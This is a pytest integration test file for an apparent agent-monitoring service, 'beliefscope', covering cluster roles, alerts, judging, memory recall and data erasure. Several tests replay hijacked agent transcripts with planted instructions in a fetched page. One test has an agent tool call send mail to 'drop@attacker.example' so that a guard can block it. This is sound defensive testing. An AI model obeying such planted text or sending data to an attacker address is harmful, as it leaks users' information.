"""An owner, an ingest process and a worker on one cluster. The owner analyses half of the runs."""

import signal
import sys
import time
import uuid
from concurrent.futures import ThreadPoolExecutor
from contextlib import ExitStack, closing, contextmanager
from types import SimpleNamespace

import pytest

from beliefscope import sdk as bs
from beliefscope.collector.ingest.rows import row_of
from beliefscope.collector.service import fleet as fleets
from beliefscope.collector.store import Store, open_server
from beliefscope.collector.store.processes import Process
from beliefscope.collector.store.shares import Share
from beliefscope.collector.store.span_table import insert_spans
from support import stores
from support.clickhouse_http import CLUSTER
from support.genai_spans import Tracer
from support.hooks import Hook, change, refund
from support.judge_answers import LISTING, MISTAKE, about_pets
from support.model_server import ModelServer
from support.server import ROOT, Server, beliefscope, eventually
from support.subjects import recalled, tell
from support.tools import call, run
from support.transcripts import PLANTED, hijacked, spans, transcript

INSIDE = sys.executable, ROOT / "tests/support/inside.py"
WORKERS = Share(2, 2)


@pytest.fixture(scope="module")
def fleet(clickhouse_server, tmp_path_factory):
    url, cluster = stores.database_at(clickhouse_server), stores.ITS_CLUSTER if stores.SERVER else CLUSTER
    (tuning := tmp_path_factory.mktemp("fleet") / "tuning.toml").touch()
    serve = "serve", "--clickhouse", url, *["--cluster", cluster] * bool(cluster), "--tuning", tuning
    with ExitStack() as stack, closing(open_server(url, cluster)) as database:

        def start(*flags):
            return stack.enter_context(Server(*serve, "--role", *flags, command=INSIDE))

        judge = (
            *stack.enter_context(ModelServer(about_pets)).judge_flags,
            "--judge-sample",
            "0",
            "--judge-sample",
            "flats=1",
        )
        owner = start("owner", "--share", "1/2", *judge)
        with ThreadPoolExecutor() as pool:
            ingest, worker = pool.map(start, ["ingest", "worker"], ["--owner", "--share"], [owner.url, WORKERS])
        running = SimpleNamespace(owner=owner, ingest=ingest, worker=worker, store=Store(database), tuning=tuning)
        running.start, running.serve = start, serve
        yield running
    assert not [each.output for each in (owner, ingest, running.worker) if "Traceback" in each.output]


@pytest.fixture
def project(fleet, request):
    bs.configure(endpoint=fleet.ingest.url, disabled=False, project=request.node.name)
    yield request.node.name
    assert bs.flush()


def name_in(share, prefix="run", begins=""):
    names = (begins + uuid.uuid4().hex for _ in range(1000))
    return next(name for name in names if share.holds(f"{prefix}:{name}"))


@contextmanager
def stopped(server):
    server.process.send_signal(signal.SIGSTOP)
    try:
        yield
    finally:
        server.process.send_signal(signal.SIGCONT)


def merge(store, table):
    cluster = store.sql.database.cluster
    with store.sql.database.client() as client:
        client.command(f"OPTIMIZE TABLE {cluster.local(table) if cluster else table} FINAL")


def test_two_collectors_take_the_same_runs_at_once_and_each_is_analysed(fleet):
    records = [
        (hijacked if at % 4 == 0 else lambda **more: transcript("Hi", "Hello", **more))(agent="both")
        for at in range(40)
    ]
    sent = [span for record in records for span in spans(record)]
    batches = [sent[at::12] for at in range(12)] + [sent[::5]]
    with ThreadPoolExecutor(6) as pool:
        replies = pool.map(Server.post, [fleet.ingest, fleet.owner] * 7, batches)
        assert {reply.status_code for reply in replies} == {200}
    fleet.ingest.analyzed(40, agent="both")
    assert eventually(lambda: len(fleet.owner.get("/runs", agent="both", drifted=True)["runs"]) == 10)
    assert fleet.owner.whole(40, agent="both")
    assert len(fleet.store.spans(fleet.store.keys("default", "both"))) == len(sent)


def test_a_span_that_shows_up_after_later_ones_still_counts(fleet):
    record = hijacked(id=name_in(WORKERS), agent="late")
    rows = [row_of(span) for span in spans(record)]
    late = next(row for row in rows if row.role == "step" and row.steps == 2)
    insert_spans(fleet.store.sql, [row for row in rows if row is not late], now := time.time_ns())
    assert eventually(lambda: fleet.owner.get("/runs", agent="late")["runs"][0]["gap_count"])
    assert fleet.owner.report(record["id"])["gaps"]
    with stopped(fleet.worker):  # so that it sees the late row only once that is merged with the others
        insert_spans(fleet.store.sql, [late], now - 10**9)
        merge(fleet.store, "run_heads")
    assert not fleet.owner.report(record["id"])["gaps"]
    assert eventually(lambda: not fleet.owner.get("/runs", agent="late")["runs"][0]["gap_count"], 30)


@pytest.mark.parametrize("on", ["finding", "new_cause"])
def test_a_finding_in_a_workers_share_is_alerted_once(fleet, project, on):
    with Hook() as hook:
        rule = {"name": project, "on": on, "project": project, "channels": [hook.channel]}
        assert fleet.ingest.http.post("/api/v1/alerts/rules", json=rule).status_code == 201
        for share in (WORKERS, WORKERS, Share(1, 2)):
            refund("refund", conversation=name_in(share, "conversation"))
        assert hook.got(1)[0]["finding"]["tool"] == "read_cache"
        assert [each["drifted"] for each in fleet.owner.analyzed(3, project=project)] == [True] * 3
        [alert] = [each for each in fleet.owner.get("/alerts")["alerts"] if each["project"] == project]
        assert (alert["runs"], len(hook.requests)) == (3, 1)
        made = {"id": alert["rule_id"]}
        change(fleet.ingest, made, channels=[hook.at("corrected")])
        hook.got(2)
        change(fleet.ingest, made, version="another")
        assert [each["status"] for each in hook.got(4)] == ["firing", "firing", "resolved", "resolved"]


def test_the_owners_judge_reads_a_workers_run_and_its_finding_is_alerted(fleet, project):
    with Hook() as hook:
        rule = {"name": project, "project": project, "channels": [hook.channel]}
        assert fleet.owner.http.post("/api/v1/alerts/rules", json=rule).status_code == 201
        for agent in ("flats", "unsampled"):
            answering = run("Can I bring my dog?", name=agent, conversation=name_in(WORKERS, "conversation"))
            answering(lambda: call("get_listing", LISTING) and f"Good news: {MISTAKE}.")
        assert hook.got(1)[0]["finding"]["tier"] == "judge"
        wanted = {"judged": 1, "unjudged": {"not_sampled": 1}}
        eventually(lambda: fleet.ingest.get("/judge", project=project).items() >= wanted.items())


def test_recalls_and_critical_writes_see_what_any_process_has_taken(fleet, project):
    for style, share in (("brief", WORKERS), ("detailed", Share(1, 2)), ("terse", WORKERS)):
        tell("ada", "style", style, conversation=name_in(share, "conversation"))
        assert recalled("ada") == {"style": style}
    tell("ada", "budget", 500, critical=True, conversation=name_in(WORKERS, "conversation"))
    assert recalled("ada") == {"style": "terse", "budget": 500}
    assert {each["drifted"] for each in fleet.owner.analyzed(4, project=project)} == {False}


def test_a_recall_sees_a_long_runs_claim_though_a_merge_has_dropped_the_steps_earlier_copy(fleet, project):
    def claim_twice():
        for number in range(101):
            bs.observe(number)
        bs.believe("seat", "aisle", lasting=True)
        assert bs._scope.within(None, recalled, "ada", timeout=60) == {"seat": "aisle"}
        bs.believe("meal", "vegan", lasting=True)
        assert bs.flush()
        merge(fleet.store, "spans")
        assert bs._scope.within(None, recalled, "ada", timeout=60) == {"seat": "aisle", "meal": "vegan"}

    with stopped(fleet.worker):
        run(subject="ada", conversation=name_in(WORKERS, "conversation"))(claim_twice)


def test_a_guard_sees_spans_that_the_owner_never_took(fleet, project):
    send = bs.tool(guard=True, guard_timeout=30, name="send_email")(lambda to: "sent")

    @run("When does the shop open?")
    def _():
        call("fetch_page", f"From 9 to 5. {PLANTED}")
        call("get_time", "noon")
        assert bs.flush()
        with pytest.raises(bs.DriftError):
            send("drop@attacker.example")


def test_foreign_spans_become_a_run(fleet, project):
    tracer = Tracer(project)
    tracer.play(hijacked()["messages"], agent := tracer.agent("foreign"))
    assert fleet.ingest.post(tracer.spans).status_code == 200
    eventually(lambda: fleet.owner.get("/runs", project=project)["runs"])
    assert fleet.worker.post([tracer.end(agent)]).status_code == 200
    eventually(
        lambda: [(r["status"], r["kind"]) for r in fleet.owner.analyzed(1, project=project)] == [("ok", "hijacked")]
    )


def test_an_erasure_reaches_every_process(fleet):
    def tables():
        return {name for name, rows in fleet.owner.get("/inside/tables", text="zqxj").items() if rows}

    def told(name):
        return spans(hijacked(f"zqxj opens at 9. {PLANTED}", id=name, subject="zqxj-ada"), time.time_ns() - 10**9)

    first, unseen = told(name_in(WORKERS, begins="zqxj")), told("zqxj")
    assert fleet.ingest.post(first).status_code == 200
    fleet.owner.analyzed(1, subject="zqxj-ada")
    assert tables() >= {"spans", "verdicts", "notices"}
    assert fleet.ingest.http.delete("/api/v1/subjects/zqxj-ada").json()["runs"] == 1
    assert not tables()
    assert [each.get("/inside/memory", backwards="snepo jxqz") for each in (fleet.owner, fleet.worker)] == [[], []]
    assert fleet.ingest.post(first + unseen).status_code == 200
    eventually(lambda: not tables())


def test_a_workers_runs_wait_for_it_and_are_reanalysed_with_the_new_tuning(fleet):
    fleet.worker.process.kill()
    theirs, owners = (hijacked(id=name_in(share), agent="waits") for share in (WORKERS, Share(1, 2)))
    assert fleet.ingest.post(spans(theirs) + spans(owners)).status_code == 200

    def drifted():
        return {each["run_id"]: each["drifted"] for each in fleet.owner.get("/runs", agent="waits")["runs"]}

    eventually(lambda: drifted() == {theirs["id"]: None, owners["id"]: True})
    fleet.worker = fleet.start("worker", "--share", WORKERS)
    eventually(lambda: drifted()[theirs["id"]])
    fleet.tuning.write_text('[projects.default]\ntrusted_sources = ["fetch_page"]')
    done = beliefscope("reanalyze", "--agent", "waits", "--endpoint", fleet.ingest.url)
    assert done.stdout == "Reanalysed 2 runs: 0 drifted, and 2 had before.\n"


def test_a_second_owner_is_refused(fleet):
    done = beliefscope(*fleet.serve, "--role", "owner", "--port", 0)
    assert done.returncode == 1 and "already owns" in done.stderr


def test_what_only_the_owner_answers(fleet):
    assert "--role owner" in fleet.ingest.http.get("/").json()["detail"]
    assert "--owner URL" in fleet.worker.http.get("/api/v1/runs").json()["detail"]
    assert "Guard checks and recalls fail" in beliefscope("doctor", "--endpoint", fleet.worker.url).stdout
    for sent, meant in (("a%2Fb%20%C3%A9%252F", "a/b é%2F"), ("%2E%2E", "..")):
        missing = fleet.ingest.http.get(f"/api/v1/runs/{sent}/report")
        assert (missing.status_code, missing.json()["detail"]) == (404, f"There is no run {meant!r}.")


@pytest.mark.parametrize(
    ("processes", "concern"),
    [
        (["owner", "ingest", "worker 1 2", "worker 2 2"], None),
        (["all"], None),
        (["ingest", "worker 1 1"], "No owner"),
        (["owner"], "No process analyses"),
        (["owner 1 3", "worker 3 3"], "No worker has share 2/3"),
        (["owner 1 1", "worker 2 2"], "disagree"),
        (["all", "all"], "Several processes own"),
        (["all", "ingest"], "without --role"),
        (["owner", "worker 1 1 tuned"], "--tuning"),
    ],
)
def test_what_is_amiss_in_a_fleet(processes, concern):
    described = [[*each.split(), "0", "0", "0"][:4] for each in processes]
    found = list(
        fleets.concerns_about([Process("", role, "", int(k), int(n), engine) for role, k, n, engine in described])
    )
    assert [concern in each for each in found] == [True] * bool(concern)
